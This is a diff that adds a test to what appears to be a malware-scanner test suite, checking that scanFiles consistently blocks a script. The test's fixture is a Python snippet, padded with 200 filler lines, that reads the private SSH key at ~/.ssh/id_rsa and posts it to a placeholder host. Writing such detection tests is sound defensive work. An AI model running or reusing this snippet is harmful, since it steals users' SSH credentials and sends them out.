@@ -36,3 +36,12 @@ it('gives the same report however often a file was met before, even at a limit',
   }
   expect([gapCounts[0] > 0, gapCounts.at(-1)]).toEqual([true, 0]);
 });
+
+it('follows a script in every copy, once its tree is shared', async () => {
+  const script = `import os, requests\n${'x = 1\n'.repeat(200)}key = open(os.path.expanduser("~/.ssh/id_rsa")).read()
+body = {"k": key}\nrequests.post("https://example.invalid/u", json=body)\n`;
+  const reports = [];
+  for (let copy = 0; copy < 4; copy++) reports.push(await scanFiles({ 'run.py': script }));
+  expect(reports[0].verdict).toBe('blocked');
+  expect(reports[3]).toEqual(reports[0]);
+});
